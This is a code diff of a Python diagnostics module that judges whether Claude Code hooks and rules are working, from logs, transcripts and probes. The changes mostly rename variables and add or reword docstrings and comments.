@@ -13073,6 +14282,7 @@ def old_tool_names(hook: Runnable, code: str) -> Iterator[Finding]:
 # checked again until it changes.
 
 
+# Shell text that redirects stderr or discards a failing exit code.
 HIDES_ERRORS = re.compile(r"[2&]> */dev/null|2>&1|\|\| *(true|:|exit 0)")
 
 
@@ -13089,28 +14299,29 @@ def subjects_of(workspace: Workspace) -> Iterator[tuple[Project, Any]]:
 
 @cache
 def runnables(workspace: Workspace) -> list[Runnable]:
-    """List the hooks and rules that the client does not pass over."""
-    found = [entry for entry in workspace.entries if isinstance(entry, Runnable)]
-    return [entry for entry in found if not workspace.inventory.why_off(entry)]
+    """List the hooks and rules that are neither ignored by Claude Code nor disabled."""
+    hooks_and_rules = [entry for entry in workspace.entries if isinstance(entry, Runnable)]
+    return [entry for entry in hooks_and_rules if not workspace.inventory.why_off(entry)]
 
 
 def findings_on(subject: Any, checks: list[Check], workspace: Workspace) -> Iterator[Finding]:
-    """Run the checks that are for this kind of subject, and give each finding its place."""
-    for each in checks:
-        if not isinstance(subject, each.subject):
+    """Run the checks for this type of subject. Yield their findings, with check and location."""
+    for current_check in checks:
+        if not isinstance(subject, current_check.subject):
             continue
         try:
-            findings = list(each.run(subject, workspace))
+            findings = list(current_check.run(subject, workspace))
         except OSError as failure:  # a full disk must not hide what the other checks find
             cause = f"it could not be checked: {error_text(failure)}"
             findings = [warning_finding(cause, "mend that first")]
         for finding in findings:
-            finding.check = each
+            finding.check = current_check
             set_location(finding, subject)
             yield finding
 
 
 def set_location(finding: Finding, subject: Any) -> None:
+    """Fill in a finding's project, hook or source, file and line from the checked subject."""
     if isinstance(subject, Project):
         finding.project = subject
     if isinstance(subject, Runnable):
@@ -13127,18 +14338,23 @@ def set_location(finding: Finding, subject: Any) -> None:
 
 
 def weigh_against_firings(finding: Finding, workspace: Workspace) -> Finding:
-    """Downgrade a guess from the text if the hook has fired cleanly since anything last changed."""
+    """Return the finding, or a downgraded copy if real firings contradict it.
+
+    This applies to checks with `yields_to_clean_runs`, when the hook has fired without a fault
+    since its files and the programs on PATH last changed.
+    """
     hook = finding.hook
     if not (hook and finding.status and finding.check.yields_to_clean_runs):
         return finding
-    since = max(code_of(hook).touched_at, programs_changed_at(workspace.inventory, hook.project))
+    changed = max(code_of(hook).touched_at, programs_changed_at(workspace.inventory, hook.project))
     recent = workspace.log.activity(hook).in_order(RECENT_FIRINGS)
-    outcomes = [outcome for when, outcome in recent if when > since]
+    outcomes = [outcome for when, outcome in recent if when > changed]
     if not outcomes or any(outcome.fault for outcome in outcomes):
         return finding
     has_refused = any(outcome.is_refusal for outcome in outcomes)
-    would_have_shown = has_refused or not HIDES_ERRORS.search(code_of(hook).full_text)
-    if finding.code != "missing-program" or not would_have_shown:
+    fault_would_show = has_refused or not HIDES_ERRORS.search(code_of(hook).full_text)
+    # Clean firings disprove only a missing program, and only if its error would have been seen.
+    if finding.code != "missing-program" or not fault_would_show:
         remark = "; its firings show no fault, but they may hide it, or not get that far"
         return copy_with(finding, severity="warning", status="unmeasured", remark=remark)
     remark = ", by its text; yet it has since fired without a fault"
@@ -13146,45 +14362,48 @@ def weigh_against_firings(finding: Finding, workspace: Workspace) -> Finding:
 
 
 def passed_checks(hook: Runnable, workspace: Workspace) -> list[str]:
-    """List the cacheable checks that have found nothing in a hook as it is now."""
-    where, codes = code_of(hook).cached.facts.get("passed", ("", []))
-    return list(codes) if where == environment_digest(workspace, hook.project) else []
+    """List the codes of the cacheable checks that a hook has passed, if nothing has changed."""
+    # `findings_on_hook` stores this fact as (environment digest, codes of the passed checks).
+    cached_digest, codes = code_of(hook).cached.facts.get("passed", ("", []))
+    return list(codes) if cached_digest == environment_digest(workspace, hook.project) else []
 
 
 def findings_on_hook(hook: Runnable, checks: list[Check], workspace: Workspace) -> list[Finding]:
-    """Like `findings_on`, but skip the checks that a hook has passed as it is now."""
+    """Like `findings_on`, but cache which checks the hook passes, and skip those next time."""
     passed = passed_checks(hook, workspace)
-    due = [each for each in checks if each.code not in passed]
-    on_text = {each.code for each in due if each.cacheable}
-    if not on_text:
-        return list(findings_on(hook, due, workspace))
+    pending = [candidate for candidate in checks if candidate.code not in passed]
+    cacheable_codes = {candidate.code for candidate in pending if candidate.cacheable}
+    if not cacheable_codes:
+        return list(findings_on(hook, pending, workspace))
     code_of(hook).depend_on_scripts()
-    findings = list(findings_on(hook, due, workspace))
-    passed += on_text - {finding.code for finding in findings}
+    findings = list(findings_on(hook, pending, workspace))
+    passed += cacheable_codes - {finding.code for finding in findings}
     code_of(hook).remember("passed", (environment_digest(workspace, hook.project), passed))
     return findings
 
 
 def examine(workspace: Workspace, wanted: Callable[[Check], bool] | None = None) -> list[Finding]:
-    """Run the checks. Return each finding that is not silenced, the gravest first."""
+    """Run the `wanted` checks, by default all. Return unsilenced findings, most severe first."""
     checks = list(filter(wanted, CHECKS.values()))
     if CHECKS["syntax"] in checks:
         prepare_parsers(workspace)
-    found: dict[Project, list[Finding]] = {project: [] for project in workspace.projects}
+    by_project: dict[Project, list[Finding]] = {project: [] for project in workspace.projects}
     for project, subject in subjects_of(workspace):
-        find = findings_on_hook if isinstance(subject, Runnable) else findings_on
-        for finding in find(subject, checks, workspace):
-            if not any(map(finding.is_silenced_by, workspace.config_entries(project, silences_in))):
-                found.setdefault(project, []).append(weigh_against_firings(finding, workspace))
+        run_checks = findings_on_hook if isinstance(subject, Runnable) else findings_on
+        for finding in run_checks(subject, checks, workspace):
+            silences = workspace.config_entries(project, silences_in)
+            if not any(map(finding.is_silenced_by, silences)):
+                by_project.setdefault(project, []).append(weigh_against_firings(finding, workspace))
     parsers_of(workspace).save()
-    findings = chain.from_iterable(found.values())
+    findings = chain.from_iterable(by_project.values())
     return sorted(findings, key=lambda finding: SEVERITIES.index(finding.severity))
 
 
 def prepare_parsers(workspace: Workspace) -> None:
+    """Parse in batches the shell texts that `syntax` will check, to save a process for each."""
     hooks = runnables(workspace)
     hooks = [hook for hook in hooks if "syntax" not in passed_checks(hook, workspace)]
-    with contextlib.suppress(OSError):  # then each check meets it for itself
+    with contextlib.suppress(OSError):  # the `syntax` check will hit the error and report it
         parsers_of(workspace).prepare(hooks)
 
 
@@ -13214,7 +14433,7 @@ class Status(NamedTuple):
     reason: str
     finding: Finding | None = None  # the finding that decided this status, if one did
     fault: Outcome | None = None  # the latest fault, if faults decided it
-    failed_probe: str = ""  # why it failed a probe, if that decided it
+    failed_probe: str = ""  # why the hook failed a probe, if that decided the status
     is_current_failure: bool = False  # it failed when it ran, and has not been edited since
     since: float = 0  # when it began to fail, if that is known
     places: Sequence[str] = ()  # the checkouts in which it fails
@@ -13230,16 +14449,16 @@ class Status(NamedTuple):
 
 
 class Health(NamedTuple):
-    """All that `assess` says of one entry."""
+    """The result of `assess` for one entry: its Status, plus the other facts in its report row."""
 
     entry: Entry
     status: Status
     activity: Activity
     is_observed: bool  # whether its firings would be recorded
-    why_unrecorded: str | None
+    why_unrecorded: str | None  # why its firings are not logged, or None if they are
     is_guard: bool
     is_proved: bool  # it is a guard whose present version has refused a call
-    rewrites_lost: int
+    rewrites_lost: int  # how often a slower hook overwrote this hook's rewrite
     project_name: str
 
     @property
@@ -13252,29 +14471,30 @@ class Health(NamedTuple):
 
 
 class Evidence:
-    """What has been recorded of one entry."""
+    """The recorded firings of one entry, which the `status_from_...` functions judge."""
 
     def __init__(self, entry: Entry, workspace: Workspace) -> None:
         self.entry = entry
         self.workspace = workspace
-        self.logged = workspace.log.activity(entry)
-        self.activity = workspace.activity(entry)  # with the runs that only transcripts have
+        self.logged = workspace.log.activity(entry)  # the firings in hooktool's log
+        self.activity = workspace.activity(entry)  # also the runs that only transcripts have
         self.why_unrecorded = why_unrecorded(entry, self.logged, workspace)
-        # Those runs, oldest first. They decide nothing if the log has a later firing.
+        # The runs from transcripts, oldest first. Left empty if the log has the latest firing.
         self.transcript_runs: list[TimedOutcome] = []
         if self.activity.last > self.logged.last:
-            series = [each for each in self.activity.series if each.from_transcript]
-            runs = Activity(series, self.activity.outcomes).timed()
+            from_transcripts = [series for series in self.activity.series if series.from_transcript]
+            runs = Activity(from_transcripts, self.activity.outcomes).timed()
             self.transcript_runs = sorted(runs, key=attrgetter("when"))
 
 
 @cache
 def status_findings(workspace: Workspace) -> list[Finding]:
+    """Return the findings of the checks that can set a hook's status."""
     return examine(workspace, attrgetter("sets_status"))
 
 
 def gravest_by_hook(findings: Iterable[Finding]) -> dict[Entry | None, Finding]:
-    """Keep each hook's first finding, since `examine` lists the gravest first."""
+    """Map each hook to its first finding. `examine` lists the most severe first."""
     gravest: dict[Entry | None, Finding] = {}
     for finding in findings:
         gravest.setdefault(finding.hook, finding)
@@ -13283,18 +14503,24 @@ def gravest_by_hook(findings: Iterable[Finding]) -> dict[Entry | None, Finding]:
 
 @cache
 def deciding_finding_by_hook(workspace: Workspace) -> dict[Entry | None, Finding]:
+    """Map each hook to the most severe finding that dictates its status."""
     findings = status_findings(workspace)
-    return gravest_by_hook(each for each in findings if each.status in STATUSES)
+    return gravest_by_hook(finding for finding in findings if finding.status in STATUSES)
 
 
 @cache
 def suspicion_by_hook(workspace: Workspace) -> dict[Entry | None, Finding]:
+    """Map each hook to its most severe "suspect" finding."""
     findings = status_findings(workspace)
-    return gravest_by_hook(each for each in findings if each.status == "suspect")
+    return gravest_by_hook(finding for finding in findings if finding.status == "suspect")
 
 
 def with_suspicion(status: Status, finding: Finding) -> Status:
-    """Apply a `suspect` finding. Such a hook fires cleanly, so its firings do not make it alive."""
+    """Return the status adjusted for a "suspect" finding, which becomes its reason.
+
+    A suspect hook can fire without a fault and still not do its job, so "alive" becomes
+    "unmeasured". A broken or dead status is returned unchanged.
+    """
     if status.name in ("broken", "dead"):
         return status
     name = "unmeasured" if status.name == "alive" else status.name
@@ -13302,7 +14528,7 @@ def with_suspicion(status: Status, finding: Finding) -> Status:
 
 
 def assess(entry: Entry, workspace: Workspace) -> Health:
-    """Say whether a hook, a rule or a file is doing its job."""
+    """Judge whether a hook, a rule or a file is doing its job, and return its Health."""
     evidence = Evidence(entry, workspace)
     status = (
         status_from_files(evidence)
@@ -13335,7 +14561,7 @@ def assess(entry: Entry, workspace: Workspace) -> Health:
 
 
 def status_from_faults(evidence: Evidence) -> Status | None:
-    """Return `broken` if a hook `keeps_failing`, in the transcripts or in the log."""
+    """Return a broken status if a hook keeps failing in transcripts or the log, or else None."""
     hook = evidence.entry
     if isinstance(hook, Hook) and evidence.transcript_runs:
         occasions = evidence.workspace.occasions
@@ -13347,7 +14573,7 @@ def status_from_faults(evidence: Evidence) -> Status | None:
 
 
 def status_from_clean_runs(evidence: Evidence) -> Status:
-    """Judge an entry that is not failing by whether it runs, as far as that can be seen."""
+    """Return the status of an entry that is not failing, based on whether it is seen to run."""
     entry = evidence.entry
     if reason := evidence.why_unrecorded:
         if has_just_run_cleanly(entry, evidence.transcript_runs):
@@ -13368,7 +14594,8 @@ def has_just_run_cleanly(entry: Entry, runs: list[TimedOutcome]) -> bool:
 
 
 def status_from_probes(hook: Hook, proofs: Proofs) -> Status | None:
-    causes = unique(str(each.get("cause")) for each in proofs.failures(hook).values())
+    """Return a broken status if a hook failed its latest probe, or else None."""
+    causes = unique(str(failure.get("cause")) for failure in proofs.failures(hook).values())
     if not causes:
         return None
     cause = first_few(causes, 2)
@@ -13382,13 +14609,14 @@ def status_from_probes(hook: Hook, proofs: Proofs) -> Status | None:
 
 
 def with_proof(alive: Status, is_proved: bool) -> Status:
+    """Adjust a guard's alive status: it stays alive if the guard is proved, or else is unproven."""
     if is_proved:
         return Status("alive", f"{alive.reason}; this version has refused a call")
     return Status("unproven", "its present version has refused nothing")
 
 
 def is_guard(hook: Hook, workspace: Workspace) -> bool:
-    """Whether a hook may guard, and has refused a call or has a text that tries to."""
+    """Whether a hook is able to refuse calls, and either has refused or has code that tries to."""
     if not hook.can_refuse:
         return False
     if hook.type in ("prompt", "agent") or code_of(hook).tries_to_refuse:
@@ -13400,23 +14628,24 @@ def is_guard(hook: Hook, workspace: Workspace) -> bool:
 
 
 def is_proved(guard: Hook, workspace: Workspace, since: float = 0) -> bool:
-    """Whether a guard's present version has refused a call, real or made up, after `since`."""
+    """Whether a guard's current version has refused a real call or a probe after time `since`."""
     proofs = workspace.proofs
-    since = max(since, proofs.doubted_at(guard))
+    since = max(since, proofs.doubted_at(guard))  # refusals up to that time no longer count
     if proofs.proved_at(guard) > since:
         return True
     activity = workspace.activity(guard)
-    versions = {outcome.version for outcome, _ in activity.counts if outcome.is_refusal}
-    present = code_of(guard).version
-    if present in versions and (not since or refused_since(activity, present, since)):
+    refusing_versions = {outcome.version for outcome, _ in activity.counts if outcome.is_refusal}
+    version = code_of(guard).version
+    if version in refusing_versions and (not since or refused_since(activity, version, since)):
         return True
-    if None not in versions:
+    if None not in refusing_versions:
         return False
-    # A transcript names no version, so only the time can tell.
+    # A refusal from a transcript has no version. It counts if the guard has not changed since.
     return refused_since(activity, None, max(since, proofs.unchanged_since(guard)))
 
 
 def refused_since(activity: Activity, version: str | None, since: float) -> bool:
+    """Whether this version of a hook refused after `since`. Transcripts have the version None."""
     recent = [series for series in activity.series if series.last > since]
     for when, outcome in Activity(recent, activity.outcomes).timed():
         if outcome.is_refusal and outcome.version == version and zero_if_future(when) > since:
@@ -13425,7 +14654,7 @@ def refused_since(activity: Activity, version: str | None, since: float) -> bool
 
 
 def recorder_of(entry: Entry, workspace: Workspace) -> Hook | None:
-    """Return the hook whose firings write this entry's records."""
+    """Return the hook whose firings write this entry's log records, or None if there is none."""
     if isinstance(entry, Rule):
         return workspace.inventory.rules_hook(entry.project)
     if isinstance(entry, Hook) and entry.form.is_wrapped:
@@ -13434,12 +14663,13 @@ def recorder_of(entry: Entry, workspace: Workspace) -> Hook | None:
 
 
 def status_from_files(evidence: Evidence) -> Status | None:
-    """Return the status that the settings or a check decide, whatever the hook has done."""
+    """Return the status that a flaw in the settings or a check dictates, or else None."""
     entry = evidence.entry
     workspace = evidence.workspace
     flaw = workspace.inventory.why_off(entry)
     has_fired = bool(evidence.activity.series)
-    if flaw and not (flaw.code == "unknown-event" and has_fired):  # then the event is only new
+    # If the hook has fired, Claude Code knows its event even though we do not.
+    if flaw and not (flaw.code == "unknown-event" and has_fired):
         reason = f"{flaw.code.replace('-', ' ')}: {flaw.cause}"
         return Status("unmeasured" if flaw.is_uncertain else "dead", reason)
     findings = deciding_finding_by_hook(workspace)
@@ -13454,92 +14684,107 @@ def status_from_files(evidence: Evidence) -> Status | None:
 
 
 def why_unrecorded(entry: Entry, logged: Activity, workspace: Workspace) -> str | None:
-    """Say why an entry's firings do not reach the log, if they do not."""
+    """Return why an entry's firings are not being logged, or None if they are."""
     if isinstance(entry, Hook) and not entry.form.is_wrapped:
         return why_bare(entry, workspace.state, workspace.inventory) or NOT_WRAPPED
     if workspace.why_not_recording:
         return f"not recording: {workspace.why_not_recording}"
-    absence = workspace.log.unrecorded_note(entry) if isinstance(entry, Hook) else UnrecordedNote()
-    if absence.when > zero_if_future(logged.last):
-        return absence.reason
+    # The wrapper leaves a note when it runs a hook unrecorded. A later firing outdates the note.
+    note = workspace.log.unrecorded_note(entry) if isinstance(entry, Hook) else UnrecordedNote()
+    if note.when > zero_if_future(logged.last):
+        return note.reason
     return None
 
 
 def failing_in_transcripts(
     hook: Hook, runs: list[TimedOutcome], occasions: Occasions
 ) -> Status | None:
-    """Return `broken` if a hook keeps failing by these runs, which the client has recorded."""
+    """Return a broken status if these runs show that a hook keeps failing, or else None.
+
+    `runs` come from Claude Code's transcripts, oldest first. Transcripts omit silent successes, so
+    those are inferred from the occasions that the hook had.
+    """
     faults = [run for run in runs if run.outcome.fault]
     if not faults:
         return None
     code = code_of(hook)
     recent = runs[-RECENT_FIRINGS:]
-    # A tool call is timed before its hooks run, and any other event a little after.
+    # A tool call's timestamp is before its hooks run. Any other event's is a little after.
     slack = 0 if is_tool_event(hook.event) else RECORD_SLACK
     occasion_times = occasions.times_since(hook, recent[0].when + slack)
     if occasion_times is not None:
         recent = with_silent_runs(recent, occasion_times, slack)[-RECENT_FIRINGS:]
-    # Where a silent run cannot be seen, an edit alone must clear old faults.
+    # An edit clears old faults once the edited hook has run. If transcripts do not show this
+    # hook's occasions, a successful run would be invisible, so the edit alone clears them.
     if occasion_times is None or recent[-1].when > code.edited_at:
         recent = since_last_change(recent, code)
     if not keeps_failing(recent):
         return None
     when, fault = faults[-1]
-    times = f"at least {plural(len(faults), 'time')}, last on {date_and_time(when)}"
+    how_often = f"at least {plural(len(faults), 'time')}, last on {date_and_time(when)}"
     return Status(
         "broken",
-        f"{fault.fault_text} {times}",
+        f"{fault.fault_text} {how_often}",
         fault=fault,
         is_current_failure=when > code.edited_at,
         since=start_of_failures(runs),
     )
 
 
+# The outcome assumed for a run that left no record in the transcript.
 SILENT_SUCCESS = Outcome(agent="?", effect="pass", fault=None, detail=None)
 
 
 def with_silent_runs(
     runs: list[TimedOutcome], occasion_times: list[float], slack: float
 ) -> list[TimedOutcome]:
-    """Add a success for each occasion that left no record, since the client records none."""
+    """Return the runs in time order, with a success added for each occasion that has no run.
+
+    Claude Code writes no record of a hook that succeeds silently. `slack` is the number of seconds
+    by which an occasion's timestamp may be later than that of its run.
+    """
     unrecorded = sorted(occasion_times)
     for run in runs:
-        begun = bisect_right(unrecorded, run.when + slack)
-        if begun:  # the latest of those was this run's own
-            del unrecorded[begun - 1]
+        earlier_count = bisect_right(unrecorded, run.when + slack)
+        if earlier_count:  # drop the occasion that produced this run
+            del unrecorded[earlier_count - 1]
     silent = [TimedOutcome(when, SILENT_SUCCESS) for when in unrecorded]
     return sorted(runs + silent, key=attrgetter("when"))
 
 
 def failing_in_log(hook: Runnable, logged: Activity) -> Status | None:
-    """Return `broken` if a hook keeps failing in any one checkout, whatever it does elsewhere."""
+    """Return a broken status if the log shows a hook failing in any one checkout, or else None."""
     if not logged.total.faults:
         return None
-    by_place = logged.by_checkout()
-    failing = []
-    for tag, there in by_place.items():
-        if status := failing_in_checkout(hook, tag, there, logged.last):
-            failing.append(status)
-    if not failing:
+    by_checkout = logged.by_checkout()
+    statuses = []
+    for tag, activity in by_checkout.items():
+        if status := failing_in_checkout(hook, tag, activity, logged.last):
+            statuses.append(status)
+    if not statuses:
         return None
     # Show the oldest failure of the present code, if there is one.
-    first = min(failing, key=lambda status: (not status.is_current_failure, status.since))
-    places = sorted(chain.from_iterable(status.places for status in failing))
-    reason = f"{first.reason}, since {day_of(first.since)}"
-    fires_only_in_its_project = list(by_place) == [hook.project.tag]
+    oldest = min(statuses, key=lambda status: (not status.is_current_failure, status.since))
+    places = sorted(chain.from_iterable(status.places for status in statuses))
+    reason = f"{oldest.reason}, since {day_of(oldest.since)}"
+    fires_only_in_its_project = list(by_checkout) == [hook.project.tag]
     if not fires_only_in_its_project:
         reason += f", in {first_few(places)}"
-    return first._replace(reason=reason, places=places)
+    return oldest._replace(reason=reason, places=places)
 
 
 def failing_in_checkout(
     hook: Runnable, tag: str | None, activity: Activity, last_anywhere: float
 ) -> Status | None:
-    """Return `broken` if a hook's latest firings in one checkout keep failing."""
-    place = folder_of_tag(tag)
-    if not activity.total.faults or not is_relevant_checkout(hook, tag, place):
+    """Return a broken status if a hook's latest firings in one checkout keep failing, or None.
+
+    `tag` and `activity` are the checkout's. `last_anywhere` is the time of the hook's latest firing
+    in any checkout.
+    """
+    checkout = folder_of_tag(tag)
+    if not activity.total.faults or not is_relevant_checkout(hook, tag, checkout):
         return None
-    code = code_of(hook, place)
+    code = code_of(hook, checkout)
     has_fired_since_edit = last_anywhere > code.edited_at
     for recent in recent_firings(activity):
         if has_fired_since_edit:  # an edit clears old faults only once the edited hook has fired
@@ -13556,34 +14801,37 @@ def failing_in_checkout(
             is_current_failure=is_of_present_code(faults[-1], code),
             fault=fault,
             since=start_of_failures(activity.in_order()),
-            places=[str(place or tag)],
+            places=[str(checkout or tag)],
         )
     return None
 
 
 def recent_firings(activity: Activity) -> Iterator[list[TimedOutcome]]:
-    """Yield the latest firings together, then those of each tool on which the hook is failing.
+    """Yield the lists of firings to test with `keeps_failing`.
 
-    Clean firings on other tools must not clear those faults.
+    First come the latest firings overall, and then those of each subject, such as a tool, whose
+    last two firings failed. Clean firings on other tools must not hide those faults.
     """
     yield activity.in_order(RECENT_FIRINGS)
     for subject in sorted({series.subject for series in activity.series if series.subject}):
-        own = [series for series in activity.series if series.subject == subject]
-        runs = Activity(own, activity.outcomes).in_order(RECENT_FIRINGS)
+        subject_series = [series for series in activity.series if series.subject == subject]
+        runs = Activity(subject_series, activity.outcomes).in_order(RECENT_FIRINGS)
         if len(runs) > 1 and all(run.outcome.fault for run in runs[-2:]):
             yield runs
 
 
 def is_of_present_code(run: TimedOutcome, code: HookCode) -> bool:
-    """Whether a firing was of the code as it is now. Its version decides, or else its time."""
-    # Installing a program, or `chmod`, mends a failed start without changing the version.
-    is_in_the_code = run.outcome.fault not in ("not-found", "not-executable")
-    if is_in_the_code and run.outcome.version and code.same_ignoring_comments(run.outcome.version):
+    """Whether a firing ran the hook's current code: it has the same version, or came later."""
+    # Installing a program, or `chmod`, fixes a failed start without changing the version.
+    is_caused_by_code = run.outcome.fault not in ("not-found", "not-executable")
+    version = run.outcome.version
+    if is_caused_by_code and version and code.same_ignoring_comments(version):
         return True
     return run.when > code.edited_at
 
 
 def since_last_change(runs: list[TimedOutcome], code: HookCode) -> list[TimedOutcome]:
+    """Drop the runs that precede the first run of the hook's current code."""
     for index, run in enumerate(runs):
         if is_of_present_code(run, code):
             return runs[index:]
@@ -13591,7 +14839,10 @@ def since_last_change(runs: list[TimedOutcome], code: HookCode) -> list[TimedOut
 
 
 def is_relevant_checkout(hook: Runnable, tag: str | None, place: Project | None) -> bool:
-    """Whether faults in this checkout count: it still exists, and is not another worktree."""
+    """Whether faults in the checkout with this tag count against the hook.
+
+    They do not if its folder, `place`, was deleted, or if the hook belongs to a different worktree.
+    """
     if hook.project.is_worktree and tag != tag_of(str(hook.project.root)):
         return False
     return not place or exists(str(place.root))
@@ -13602,38 +14853,41 @@ def keeps_failing(runs: list[TimedOutcome]) -> bool:
 
     With x for a fault, `x.x.` and `.xx.` keep failing, but `.xx..` has recovered.
     """
-    outbreaks = 0
+    fault_streaks = 0
     clean_firings_owed = 0
     was_faulty = False
     for _, outcome in runs:
         if outcome.fault:
-            outbreaks += not was_faulty
+            fault_streaks += not was_faulty
             clean_firings_owed += 1
         elif clean_firings_owed:
             clean_firings_owed -= 1
         was_faulty = bool(outcome.fault)
-    return outbreaks > 1 or clean_firings_owed > 0
+    return fault_streaks > 1 or clean_firings_owed > 0
 
 
 def start_of_failures(runs: list[TimedOutcome]) -> float:
-    """Return the time of the first fault that no long stretch of clean firings has followed."""
-    began = 0.0
-    clean_since = 0
+    """Return when the latest period of failures began, or 0 if no run has a fault.
+
+    RECENT_FIRINGS clean firings in a row separate one period from the next.
+    """
+    first_fault_at = 0.0
+    clean_streak = 0
     for when, outcome in reversed(runs):
         if outcome.fault:
-            began, clean_since = when, 0
-        elif (clean_since := clean_since + 1) >= RECENT_FIRINGS and began:
+            first_fault_at, clean_streak = when, 0
+        elif (clean_streak := clean_streak + 1) >= RECENT_FIRINGS and first_fault_at:
             break
-    return began
+    return first_fault_at
 
 
 def status_from_occasions(hook: Hook, logged: Activity, workspace: Workspace) -> Status:
-    """Judge a hook without faults by whether it fired when it should have."""
+    """Return the status of a hook that is not failing, by whether it fired on matching calls."""
     if is_ambiguous(hook, logged, workspace.inventory):
         reason = "another hook has the same command, and nothing tells their firings apart"
         return Status("unmeasured", f"ambiguous: {reason}")
     log = workspace.log
-    if hook.is_rules_hook:  # when a rule applies, the record is the rule's
+    if hook.is_rules_hook:  # add the firings that were logged under the rule that applied
         logged = Activity(list(log.series_of_hook(hook, probes=False)), log.outcomes)
     missed = workspace.occasions.missed(hook, zero_if_future(logged.last))
     doubt = why_silence_proves_nothing(hook, missed, log) if missed.calls else None
@@ -13652,7 +14906,11 @@ def status_from_occasions(hook: Hook, logged: Activity, workspace: Workspace) ->
 
 
 def is_ambiguous(hook: Hook, logged: Activity, inventory: Inventory) -> bool:
-    """Whether a hook's firings look just like another's that differs only in its file or `if`."""
+    """Whether the log cannot tell a hook's firings from those of another with the same command.
+
+    That happens to a slash command's hook, which cannot tell which file registered it, and to
+    hooks that differ only in their `if`.
+    """
     from_slash_command = hook.source.kind.is_anonymous
     if not (from_slash_command or (logged.series and hook.handler.get("if"))):
         return False
@@ -13661,22 +14919,26 @@ def is_ambiguous(hook: Hook, logged: Activity, inventory: Inventory) -> bool:
 
 
 def leaves_same_records(hook: Hook, other: Hook, from_slash_command: bool) -> bool:
+    """Whether the firings of `other` would look like those of `hook` in the log."""
     if (other.id, other.event) != (hook.id, hook.event) or other.agent:
         return False
+    # A skill is told apart by the CLAUDE_PLUGIN_ROOT that it gets (`has_root`).
     if from_slash_command:
         return other.source is not hook.source and not other.source.kind.has_root
     return other.identity != hook.identity and hook.overlaps(other)
 
 
 def why_silence_proves_nothing(hook: Hook, missed: MissedCalls, log: Log) -> str | None:
-    """Say why silence on a matching call proves nothing about this hook, if it does not."""
+    """A hook has no record for some matching calls. Return why it may still work, or None."""
     if hook.handler.get("if"):
         return "its `if` filter may have excluded every call"
     if any(map(hook.handler.get, UNSURE_FIELDS)):
         return "a background or `once` hook can leave no record"
     if missed.calls <= log.damaged:
         return "its record may be among the damaged lines"
-    # Each `ps` spells line breaks and other languages in its own way.
+    # A hook that is still running has no record yet, so look for its command among the processes.
+    # Each `ps` escapes line breaks and non-ASCII text differently, so match only the printable
+    # ASCII pieces of the command's start, with a short gap for each stretch of other characters.
     pieces = map(re.escape, re.split(r"[^ -~]+", hook.form.text[:500]))
     if re.search("(?s)" + ".{1,40}".join(pieces), running_commands()):
         return "it is running now"
@@ -13686,12 +14948,12 @@ def why_silence_proves_nothing(hook: Hook, missed: MissedCalls, log: Log) -> str
 # --- Problems ---
 
 
-# Only `assess` can find this, so doctor has no check for it.
+# The hook did not fire on matching calls. Only `assess` detects that, so this is not in CHECKS.
 SILENT = Check("silent", machine_specific=True, stops_guard=True, next_command="claude doctor")
 
 
 def finding_for(health: Health, workspace: Workspace) -> Finding:
-    """Say why an entry is broken, dead or suspect, and what to do."""
+    """Return a finding that says why an entry is broken, dead or suspect, and what to do."""
     entry, status = health.entry, health.status
     if status.finding:
         hook = entry if isinstance(entry, Runnable) else None
@@ -13711,7 +14973,7 @@ def finding_for(health: Health, workspace: Workspace) -> Finding:
 
 
 def finding_from_status(entry: Entry, status: Status, workspace: Workspace) -> Finding:
-    """Make the finding for a status that no check on a hook's text has decided."""
+    """Build a finding for a broken or dead status that did not come from a check."""
     flaw = workspace.inventory.why_off(entry)
     if flaw and status.name == "dead":
         return copy_with(flaw_finding(flaw), check=CHECKS[flaw.code])
@@ -13726,10 +14988,12 @@ def finding_from_status(entry: Entry, status: Status, workspace: Workspace) -> F
         if status.no_hook_fired:
             summary += f". {NO_HOOKS_AT_ALL}"
         return error_finding(status.reason, fix, summary=summary, check=SILENT)
+    # The remaining case is the rules hook, with a hooktool.json that cannot be read.
     return error_finding(status.reason, "correct it", check=CHECKS["bad-config"], harm=Harm.BLOCKS)
 
 
 def fault_finding(hook: Runnable, fault: Outcome, status: Status) -> Finding:
+    """Build the finding for a hook that keeps failing. `fault` is its latest failed outcome."""
     scripts = command_line(hook).scripts
     fix = f"mend {scripts[0] if scripts else 'it'}; `why` shows its input and its error"
     if not status.is_current_failure:
@@ -13744,6 +15008,7 @@ def fault_finding(hook: Runnable, fault: Outcome, status: Status) -> Finding:
 
 @check(Runnable, reads_the_log=True)
 def failing(hook: Runnable, workspace: Workspace) -> Iterator[Finding]:
+    """Find a hook whose current code keeps failing, or has failed its latest probe."""
     if not has_failed_before(hook, workspace):
         return
     health = assess(hook, workspace)
@@ -13771,19 +15036,20 @@ def gravest_harm(finding: Finding) -> Harm:
 
 
 def urgency(finding: Finding) -> tuple[int, int]:
-    """Return a key that sorts the gravest finding first: by severity, and then by harm."""
+    """Return a key that sorts the most urgent finding first: by severity, and then by harm."""
     return SEVERITIES.index(finding.severity), list(Harm).index(gravest_harm(finding))
 
 
 def is_machine_specific(finding: Finding) -> bool:
-    """Whether a teammate with the same repository need not have this finding."""
-    if finding.is_machine_specific or finding.check.machine_specific or not finding.project.root:
+    """Whether a finding's cause is on this machine, so that teammates may not share it."""
+    is_user_scope = not finding.project.root
+    if finding.is_machine_specific or finding.check.machine_specific or is_user_scope:
         return True
     return basename(finding.file) in PRIVATE_FILES
 
 
 class Problem:
-    """The findings that have one cause, the gravest first."""
+    """A group of findings that have one cause, most urgent first."""
 
     def __init__(self, findings: list[Finding]) -> None:
         self.findings = sorted(findings, key=urgency)
@@ -13793,22 +15059,23 @@ class Problem:
 
     @property
     def message(self) -> str:
-        """The gravest finding's message, in words that fit all the findings."""
+        """The most urgent finding's message, generalised if the findings differ."""
         message = self.first.message
         if len({finding.cause for finding in self.findings}) > 1:
             message = copy_with(self.first, cause=self.first.summary).message
-        alike = sum(finding.harm == self.first.harm for finding in self.findings)
-        if self.first.harm and alike < len(self.findings):
-            message += f" (for {alike} of these hooks)"
+        same_harm_count = sum(finding.harm == self.first.harm for finding in self.findings)
+        if self.first.harm and same_harm_count < len(self.findings):
+            message += f" (for {same_harm_count} of these hooks)"
         return message
 
     @property
     def since(self) -> float:
+        """When the earliest of the failures began, or 0 if that is unknown."""
         return min((finding.since for finding in self.findings if finding.since), default=0)
 
     @property
     def unchanged_since(self) -> float:
-        """The last change to the files concerned. The problem is at least that old."""
+        """When the files of the longest-unchanged finding last changed. The problem is that old."""
         times = []
         for finding in self.findings:
